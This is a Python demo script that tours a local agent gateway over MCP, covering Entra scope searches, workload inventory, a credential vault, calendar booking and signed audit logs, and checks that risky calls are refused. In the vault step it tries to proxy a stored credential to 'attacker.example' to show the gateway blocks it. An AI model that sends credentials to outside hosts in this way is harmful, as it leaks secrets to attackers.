"""A tour of every family on the local stack. Everything printed comes from real calls."""

import json
import secrets
from collections.abc import Callable
from typing import Any
from wsgiref.types import StartResponse, WSGIEnvironment

from rich.console import Console
from rich.text import Text

from wicketgate.errors import OperatorError, shorten
from wicketgate_cli.local.serving import serve_wsgi
from wicketgate_cli.local.stack import LocalStack
from wicketgate_cli.mcp_client import McpClient, ToolFailed
from wicketgate_cli.target import Target
from wicketgate_cli.vault_admin import VaultAdmin


class Tour:
    def __init__(self, stack: LocalStack, agent: McpClient) -> None:
        self.stack = stack
        self._agent = agent
        self._console = Console(highlight=False, markup=False, soft_wrap=True)

    def heading(self, text: str) -> None:
        self._console.print(f"\n{text}", style="bold")

    def say(self, text: str, style: str = "green") -> None:
        self._console.print(Text(f"    {text}", style))

    def call(self, tool: str, /, **arguments: Any) -> dict[str, Any]:
        self._console.print(Text.assemble("  ", (tool, "cyan"), " ", (shorten(json.dumps(arguments), 110), "dim")))
        return self._agent.call(tool, **arguments)

    def refused(self, tool: str, /, **arguments: Any) -> None:
        try:
            self.call(tool, **arguments)
        except ToolFailed as error:
            self.say(str(error), "yellow")
        else:
            raise OperatorError(f"{tool} should have been refused.")


def _entra(tour: Tour) -> None:
    tour.heading("Entra: which first-party applications hold a scope? (invented data)")
    found = tour.call("search_entra_applications", scope="https://graph.microsoft.com/User.Read", limit=3)
    tour.say(f"{found['totalMatches']} applications: {', '.join(app['name'] for app in found['applications'])}")
    summary = tour.call("compare_entrascopes_scope_history")["summary"]
    tour.say(f"The latest revision added {summary['totalAdded']} scopes and removed {summary['totalRemoved']}.")
    tour.refused("search_entra_applications", scopes="User.Read")


def _disco(tour: Tour) -> None:
    tour.heading("Idira inventory: report what an agent found, and clean up safely (a stand-in tenant)")
    source = {"providerId": "cluster-1", "providerType": "KUBERNETES"}
    found = [{"originId": f"wl-{number}", "name": f"service {number}", **source} for number in range(1, 31)]
    tour.say(f"{tour.call('disco_add_replace_workloads', entities=found)['totalProcessed']} workloads stored")
    tour.say(f"By provider type: {tour.call('disco_summarize')['kinds']['workloads']['byProviderType']}")
    tour.refused("disco_delete_workloads", filter={"providerType": {"eq": "KUBERNETES"}})
    deleted = tour.call("disco_delete_workloads", originIds=["wl-1"])["totalDeleted"]
    left = tour.call("disco_query_workloads", filter={"originId": {"contains": "wl-1"}})["totalCount"]
    tour.say(f"{deleted} deleted; {left} others whose originId starts the same are still there")


def _echo_service(environ: WSGIEnvironment, start_response: StartResponse) -> list[bytes]:
    start_response("200 OK", [])
    return [f"You sent: {environ.get('HTTP_AUTHORIZATION')}".encode()]


def _vault(tour: Tour) -> None:
    tour.heading("Vault: use a secret without seeing it, and only where its policy allows")
    with serve_wsgi(_echo_service) as url:
        admin = VaultAdmin(Target(tour.stack.settings, tour.stack.clients), None)
        admin.plan("echo-api", secrets.token_urlsafe(), {"hosts": [url.removeprefix("http://")]})()
        secret = tour.call("vault_search", query="echo")["items"][0]
        tour.say(tour.call("vault_http_proxy", url=url, credential="echo-api")["body"])
    tour.refused("vault_http_proxy", url="https://attacker.example/", credential="echo-api")
    tour.say(f"A person must approve at {tour.call('vault_delete_secret', secretId=secret['id'])['url']}")


def _calendar(tour: Tour) -> None:
    tour.heading("Calendar: book exactly once, and only within the grant")
    times = {"startUtc": "2027-03-01T10:00:00+01:00", "endUtc": "2027-03-01T11:00:00+01:00"}
    for _ in range(2):
        event = tour.call("calendar_create", calendarId="team", title="Review", idempotencyKey="review-1", **times)
        tour.say(f"{event['eventId']} at {event['startUtc']}; replayed: {event['replayed']}")
    day = {"startUtc": "2027-03-01T00:00:00Z", "endUtc": "2027-03-02T00:00:00Z"}
    slots = tour.call("calendar_find_free", calendarIds=["team"], durationMinutes=60, timeZone="Europe/Berlin", **day)
    tour.say("Free: " + ", ".join(f"{slot['startUtc']} to {slot['endUtc']}" for slot in slots["slots"]))
    stranger = {"eventId": event["eventId"], "etag": event["etag"], "attendees": ["stranger@example.org"]}
    tour.refused("calendar_invite", calendarId="team", **stranger)


def _audit(tour: Tour) -> None:
    tour.heading("Audit: everything above is on record, under a signed seal")
    tour.stack.run_job("sealer", "seal")
    log = tour.call("vault_admin_audit_logs", limit=3)
    for event in log["events"]:
        tour.say(f"{event['timestamp']}  {event['actorId']}  {event['action']}  {event.get('outcome', '')}")
    tour.say(f"{log['totalEvents']} records; the chains and seals verify: {log['chainValid']}")


_STOPS: tuple[Callable[[Tour], None], ...] = (_entra, _disco, _vault, _calendar, _audit)


def walk_through() -> None:
    with LocalStack() as stack, McpClient(stack.url, stack.signer.token()) as agent:
        tour = Tour(stack, agent)
        tour.heading(f"Connected to {stack.url} over MCP {agent.protocol_version}")
        tour.say(f"This token's scopes and grants allow {len(agent.tools())} tools.")
        for stop in _STOPS:
            stop(tour)
        tour.heading("Next: `wicketgate dev` keeps this stack running for your own agent.")
